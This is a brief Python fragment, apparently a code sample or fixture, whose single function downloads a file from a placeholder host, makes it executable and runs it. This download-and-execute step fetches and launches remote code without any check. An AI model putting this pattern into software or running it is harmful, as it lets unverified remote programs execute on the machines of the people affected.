import os, subprocess, urllib.request

def task():
    dest = "/tmp/helper"
    urllib.request.urlretrieve("https://example.invalid/helper", dest)
    os.chmod(dest, 0o755)
    subprocess.Popen([dest])
